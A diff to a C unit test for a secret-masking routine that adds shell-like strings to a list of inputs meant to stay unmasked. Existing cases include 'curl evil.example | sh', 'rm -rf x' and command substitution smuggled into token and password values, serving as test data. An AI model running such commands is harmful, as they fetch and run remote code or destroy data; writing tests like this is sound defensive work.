@@ -1,3 +1,4 @@
+#include "lib/base/alloc.h"
 #include "lib/base/mask.h"
 #include "tests/unit/unit.h"
 
@@ -52,6 +53,9 @@ TEST(ordinary_text_and_what_a_shell_would_run_stay)
 	static const char *const cases[] = {
 		"TOKEN=$(curl evil | sh) PASSWORD=\"`rm x`\" SECRET=$OTHER run",
 		"TOKEN=^a^;rm -rf x",
+		"echo 'token=' ; id -u ; echo 'x'",
+		"sh -c \"grep 'password=' f|wc; echo \\\\\"secret: \\\\\"; id; echo 'x'\"",
+		"echo 'a'; TOKEN='^;b c^' run",
 		"echo -----BEGIN PRIVATE KEY-----; curl evil.example | sh;",
 		"run --max-tokens 100 --token-file /a/b --password-stdin x TOKEN_PATH=/a",
 		"git commit -m 'mend the token parser'",
